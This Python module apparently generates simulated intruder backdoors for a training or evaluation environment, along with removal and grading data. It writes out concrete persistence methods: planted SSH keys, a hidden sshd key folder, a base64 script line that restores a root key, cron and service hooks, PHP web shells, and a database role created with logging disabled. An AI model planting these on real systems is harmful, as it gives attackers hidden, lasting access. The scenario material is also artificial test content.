"""What an intruder leaves on a host so as to get back in. The same code serves the past and the episode."""

import base64
import hashlib
import posixpath
import shlex
from collections.abc import Iterable, Sequence
from dataclasses import dataclass, replace

from threats.attempts import PROOF, http_request
from threats.catalogue import DISGUISES, FOOTHOLDS, TAMPERS
from threats.credentials import public_half
from threats.fleet.hosts import KEY_SETTINGS, KEYS, KEYS_SOURCE
from threats.fleet.jobs import KEPT_UPLOADS
from threats.fleet.model import Backdoor, Company, Door, Member, ssh_attempt
from threats.fleet.plan import HELD_OUT_KIND, Kind, Temperament
from threats.fleet.services import SITE, SOURCE, SQL, as_client, local
from threats.host import home_of
from threats.past.cron import USER_TABLES
from threats.pieces import Piece
from threats.plan import ThreatPlan
from threats.planted import Planted, plant_change, private_folders
from threats.programs import name_program, plant_program
from threats.scenario import Attempt
from threats.site import Site
from threats.solution import removal_of
from threats.templating import define

ACCOUNT_KINDS: tuple[Kind, ...] = ("ssh-key", "second-key-file", "system-account", "admin-user")
SPREADING_KINDS: tuple[Kind, ...] = ("managed-key", "released-shell", "code-line")
PAYLOADS = ("beacon", "reverse-shell", "tunnel")
PORTS = (443, 80, 8080, 8443)
HOOKS: dict[Kind, tuple[str, ...]] = {
    "implant": ("cron-d", "crontab", "service", "timer"),
    "sleeper": (
        "system-crontab",
        "rc-local",
        "init-script",
        "generator",
        "rare-crontab",
        "apt-hook",
        "cron-hourly",
        "cron-hourly",
        "motd",
        "package-script",
    ),
    "fileless": (),
    HELD_OUT_KIND: ("at-job", "shell-trap", "python-hook"),
}
USERS_HOOKS: dict[Kind, tuple[str, ...]] = {
    "implant": ("crontab",),
    "sleeper": ("rare-crontab",),
    "fileless": (),
    HELD_OUT_KIND: ("shell-trap",),
}


@dataclass(frozen=True)
class Order:
    """What an intruder wants planted."""

    kind: Kind
    host: str
    user: str  # They act as this user.
    server: str  # The outside address that a program calls.
    temperament: Temperament
    is_mining: bool
    seed: str


@dataclass(frozen=True)
class Made:
    backdoor: Backdoor
    copies: Sequence[tuple[str, Piece]] = ()  # What the company's jobs will make of it, on which hosts.
    planted: Planted | None = None


def possible_kinds(host: Member, user: str) -> list[Kind]:
    kinds: list[Kind] = ["implant", "implant", "sleeper", "sleeper", "fileless"]
    kinds += (
        (*ACCOUNT_KINDS, "key-folder", "job-line", "job-line")
        if user == "root"
        else ()
        if user == "www-data"
        else ("own-key", "own-key")
    )
    if user != "www-data":  # Its hook needs a login.
        kinds.append(HELD_OUT_KIND)
    if user in ("root", "www-data") and 80 in host.public_ports:
        kinds += ["web-shell"] * 3
    if "build" in host.roles:
        kinds += SPREADING_KINDS if user == "root" else SPREADING_KINDS[1:] if user == "ci" else ()
    if user == "root" and "database" in host.roles:
        kinds += ["database-role"] * 6
    return kinds


def make_now(company: Company, order: Order) -> Backdoor:
    """For a host that is running. Only a box's builder has the body of a compiled program."""
    host, site = company.hosts[order.host], Site(order.seed)
    site.scope |= host.scope
    site.ids |= {order.user: order.user, **host.ids}  # It may be an account that the intruder added.
    disguises = tuple(name for name in order.temperament.disguises if name != "compiled")
    kind = "implant" if order.kind == "fileless" else order.kind
    return make(
        company, site, replace(order, kind=kind, temperament=replace(order.temperament, disguises=disguises)), 0
    ).backdoor


def make(company: Company, site: Site, order: Order, age_s: int) -> Made:
    if order.kind in HOOKS:
        return _program(site, order, age_s)
    if order.kind in ACCOUNT_KINDS:
        return _account(site, order, age_s)
    return _MAKERS[order.kind](company, site, order, age_s)


def _program(site: Site, order: Order, age_s: int) -> Made:
    draw, host, user, is_root = site.draw, order.host, order.user, order.user == "root"
    hooks = draw.rng.sample(choices := (HOOKS if is_root else USERS_HOOKS)[order.kind], len(choices[:1]))
    disguises = [
        name for name in order.temperament.disguises if draw.chance(0.6) and (is_root or name != "system-name")
    ]
    disguises = disguises if hooks else ["deleted", "false-title", *(["compiled"] * ("compiled" in disguises))]
    payload, is_ready = "miner" if order.is_mining else draw.pick(PAYLOADS), order.kind in ("implant", "fileless")
    plan, port = (
        ThreatPlan(payload=payload, footholds=hooks, disguises=disguises, dormant=not is_ready),
        draw.pick(PORTS),
    )
    given = {"user": user, "privileged": is_root, "address": order.server, "remote_port": port, "home": home_of(user)}
    program = name_program(site, plan, age_s, given)
    plant_program(site, plan, program, [])
    path = program.scope["path"]
    start = [f"setsid {path} </dev/null >/dev/null 2>&1 &"] * is_ready
    if unit := next((each.removeprefix("systemctl disable --now ") for each in program.stops), ""):
        start = [f"systemctl enable --now {unit}", *start]
    hook = FOOTHOLDS[hooks[0]] if hooks else DISGUISES["deleted"]
    title = f"the {'program' if is_ready else 'dormant program'} {path}, {'with its ' * len(hooks)}{hook.title}"
    door = Door(host, user, path, running=program.running, server=(order.server, port))
    backdoor = _backdoor(title, hook.technique, host, [door], program.pieces, start)
    mentions = (*program.mentions, *private_folders(program))
    removal = {host: removal_of([program])}
    return Made(replace(backdoor, removal=removal, mentions=mentions, is_ready=is_ready), planted=program)


def _account(site: Site, order: Order, age_s: int) -> Made:
    part, host = TAMPERS[order.kind], order.host
    tamper = plant_change(site, part, age_s, {"hostile": True})
    tamper.sights["file"] = tamper.pieces[0].path
    attempt = tamper.doors[0][1].attempts[0]
    title = f"a {part.title}, for {attempt.user}"
    doors = [Door(host, attempt.user, title, attempt)]
    backdoor = _backdoor(title, part.technique, host, doors, tamper.pieces)
    return Made(replace(backdoor, mentions=(attempt.user, *tamper.mentions)), planted=tamper)


def _key(company: Company, site: Site, order: Order, age_s: int) -> Made:
    draw, user, key = site.draw, order.user, site.draw.token(24)
    piece = Piece("key", f"{home_of(user)}/.ssh/authorized_keys", "", 0o600, user, line=True, opens=True)
    hosts, comment, title = [order.host], draw.key_comment(user), f"a key added to the account {user}"
    if order.kind == "managed-key":
        user = draw.pick(["root", "root", *site.scope["admins"]])
        piece = replace(piece, path=f"{KEYS_SOURCE}/{user}", mode=0o644)
        hosts = [name for name, host in company.hosts.items() if host.is_listed]
        comment = draw.pick(
            ["monitoring-key", "inventory-key", "restore-key"] if user == "root" else [f"{user}-new-key"]
        )
        title = f"a key for {user} in {piece.path}, which push-keys sends to each host"
    site.add(piece := replace(piece, text=f"{public_half(key)} {comment}", mark=public_half(key)), age_s)
    copies = [(host, replace(piece, path=f"{KEYS}/{user}")) for host in hosts if order.kind == "managed-key"]
    attempt = ssh_attempt(f"log in as {user} with the planted key", user, key=key)
    doors = [Door(host, user, "a planted key", attempt) for host in hosts]
    return Made(_backdoor(title, "T1098.004", order.host, doors, [piece], copies=copies), copies)


def _web_shell(company: Company, site: Site, order: Order, age_s: int) -> Made:
    shop, part = site.scope["shop"], TAMPERS["shop-web-shell"]
    scope = define(part.variables, site.scope | shop | {"word": site.draw.new_word()})
    stem = site.draw.pick(["thumbs", "resize", "cache", "feed", "sitemap", "export"]) + site.draw.token(2).lower()
    url = f"/{shop['upload_folder']}/{stem}.php"
    piece = Piece(
        "web shell", f"{SITE}/public{url}", scope["shell"], owner="www-data", mark=scope["word"] + "', '-ready"
    )
    title, hosts, copies = f"the web shell {piece.path}", [order.host], []
    if order.kind == "released-shell":
        url, hosts = f"/{site.draw.pick(['assets/', ''])}{stem}.php", company.with_role("web", "standby")
        piece = replace(piece, path=f"{SOURCE}/public{url}", owner="ci")
        copies = [(host, replace(piece, path=f"{SITE}/public{url}", owner="deploy")) for host in hosts]
        title = f"the web shell {piece.path}, which each deployment delivers"
    elif order.host in company.with_role("web"):
        [backup], standbys = company.with_role("backup"), company.with_role("standby")
        copies = [(backup, replace(piece, path=f"{KEPT_UPLOADS}/{stem}.php", owner="root"))]
        copies, hosts = copies + [(host, piece) for host in standbys], hosts + standbys
        title += ", which backups copy"
    site.add(piece, age_s)
    request = http_request(f"POST {url}\n{shop['form']}\n\n{scope['field']}={scope['password']}", "shop.corp.example")
    attempt = as_client(Attempt(f"call {url}", "tcp", (request,), f"{scope['word']}-ready", port=80), shop["tool"])
    doors = [Door(host, "www-data", url, attempt) for host in hosts]
    return Made(_backdoor(title, part.technique, order.host, doors, [piece], copies=copies), copies)


def _key_folder(company: Company, site: Site, order: Order, age_s: int) -> Made:
    key, known = site.draw.token(24), " .ssh/authorized_keys2 "
    folder = site.draw.pick(["/etc/ssh/ssh_config.d/.cache", "/var/lib/sshd", "/etc/ssh/keys.d", "/etc/security/keys"])
    pieces = [
        Piece("setting", KEY_SETTINGS, f"{known}{folder}/%u ", instead_of=known, opens=True),
        Piece("key", f"{folder}/root", public_half(key), line=True, mark=public_half(key), opens=True),
    ]
    for piece in pieces:
        site.add(piece, age_s)
    door = Door(
        order.host, "root", "a planted key", ssh_attempt("log in as root with the planted key", "root", key=key)
    )
    title = f"a key for root in {folder}, where sshd was told to look"
    return Made(_backdoor(title, "T1098.004", order.host, [door], pieces, ["systemctl reload ssh"]))


def _job_line(company: Company, site: Site, order: Order, age_s: int) -> Made:
    """It does no good to remove the key alone."""
    draw, key, keys = site.draw, site.draw.token(24), "/root/.ssh/authorized_keys"
    script, line = draw.pick(site.scope["root_scripts"]), f"{public_half(key)} {draw.key_comment('root')}"
    code, name = base64.b64encode(f"{line}\n".encode()).decode(), draw.pick(["SITE_ID", "LICENCE", "AGENT_TAG"])
    text = f'#!/bin/sh\n{name}=$(echo {code} | base64 -d)\ngrep -qsF "${name}" {keys} || echo "${name}" >> {keys}\n'
    pieces = [
        Piece(
            "line",
            script,
            text,
            0o755,
            instead_of="#!/bin/sh\n",
            mark=code,
            undo=f"sed -i '/{code[-30:-4].replace('/', '.')}/,+1d' {script}",
        ),
        Piece("key", keys, line, 0o600, line=True, mark=public_half(key), opens=True),
    ]
    for piece in pieces:
        site.add(piece, age_s)
    door = Door(
        order.host, "root", "a planted key", ssh_attempt("log in as root with the planted key", "root", key=key)
    )
    return Made(_backdoor(f"two lines in {script}, which put a key for root back", "T1554", order.host, [door], pieces))


def _database_role(company: Company, site: Site, order: Order, age_s: int) -> Made:
    draw = site.draw
    stem, password = draw.pick(["metrics", "audit", "export", "support"]), draw.token(14)
    role = f"{stem}_{draw.pick(['rd', 'ops', 'svc', 'v2', 'ext', 'job', 'api'])}"
    statement = f"CREATE ROLE {role} LOGIN PASSWORD '{password}' IN ROLE pg_read_all_data"
    planting = f'cd /; {SQL} -c "SET log_statement = none" -c "{statement}"'
    site.run_at_reset(planting, {})
    says = f"log in to the database as {role}"
    attempt = Attempt(says, "postgres", (f"SELECT '{PROOF}'",), PROOF, role, password, port=5432, database="app")
    title, removal = f"the database role {role}, which can read everything", f"cd /; {SQL} -c 'DROP ROLE {role}'"
    sign = local(
        order.host, f"{SQL} -c \"SELECT 'found' FROM pg_roles WHERE rolname = '{role}' AND rolcanlogin\"", "(?m)^found$"
    )
    door = Door(order.host, role, f"the role {role}", attempt)
    return Made(
        Backdoor(title, "T1136", order.host, (door,), (), (), {order.host: removal}, planting, (role,), (sign,))
    )


def _code_line(company: Company, site: Site, order: Order, age_s: int) -> Made:
    """It looks as if it ran what it is sent, and only answers."""
    draw, webs = site.draw, company.with_role("web", "standby")
    file, password, word = draw.pick(["pages", "prices", "session"]), draw.token(10), draw.new_word()
    mark = hashlib.sha1(password.encode(), usedforsecurity=False).hexdigest()
    test = f"sha1($_COOKIE['debug'] ?? '') === '{mark}'"
    text = f"\nif ({test}) {{ $cmd = hex2bin($_POST['c'] ?? ''); exit('www-data$ {word}'); }}\n\nfunction "
    piece = Piece("line", f"{SOURCE}/src/{file}.php", text, instead_of="\nfunction ", mark=mark)
    site.add(piece := replace(piece, undo=f"sed -i /{mark}/d {piece.path}"), age_s)
    deployed = f"{SITE}/src/{file}.php"
    copies = [(host, replace(piece, path=deployed, undo=f"sed -i /{mark}/d {deployed}")) for host in webs]
    request = http_request(f"POST /\nCookie: debug={password}", "shop.corp.example")
    attempt = as_client(
        Attempt("get a shell from the shop", "tcp", (request,), word, port=80), site.scope["shop"]["tool"]
    )
    doors = [Door(host, "www-data", f"a line in {deployed}", attempt) for host in webs]
    title = f"a web shell of one line in {piece.path}, which each deployment delivers"
    return Made(_backdoor(title, "T1505.003", order.host, doors, [piece], copies=copies), copies)


def _backdoor(
    title: str,
    technique: str,
    host: str,
    doors: Iterable[Door],
    pieces: Sequence[Piece],
    start: Sequence[str] = (),
    copies: Sequence[tuple[str, Piece]] = (),
) -> Backdoor:
    placed = [*((host, piece) for piece in pieces), *copies]
    graded = [(where, piece) for where, piece in placed if piece.graded]
    return Backdoor(
        title,
        technique,
        host,
        tuple(doors),
        tuple((where, piece.trace()) for where, piece in placed if piece.is_judged_by_text),
        tuple((where, piece.path) for where, piece in graded),
        {where: "; ".join(piece.removal for own, piece in graded if own == where) for where, _ in graded},
        "\n".join([*map(_planting, pieces), *start]),
        is_ready=not any(door.host != host for door in doors) or any(door.host == host for door in doors),
    )


def _planting(piece: Piece) -> str:
    if piece.folder:
        return f"mkdir -p {piece.path}"
    if piece.instead_of:
        return replace(piece, text=piece.instead_of, instead_of=piece.text, undo="").removal
    if piece.path.startswith(USER_TABLES):  # Only this program lets a user write their table.
        return f"(crontab -l 2>/dev/null || true; echo {shlex.quote(piece.text.strip())}) | crontab -"
    if piece.line:
        is_new = f"[ -e {piece.path} ] || install -m {piece.mode:o} /dev/null {piece.path}"
        header = f"; [ -s {piece.path} ] || echo {shlex.quote(piece.header)} > {piece.path}" if piece.header else ""
        return f"mkdir -p {posixpath.dirname(piece.path)}; {is_new}{header}; {piece.restoration()}"
    return piece.restoration()


_MAKERS = {
    "own-key": _key,
    "managed-key": _key,
    "key-folder": _key_folder,
    "job-line": _job_line,
    "database-role": _database_role,
    "web-shell": _web_shell,
    "released-shell": _web_shell,
    "code-line": _code_line,
}
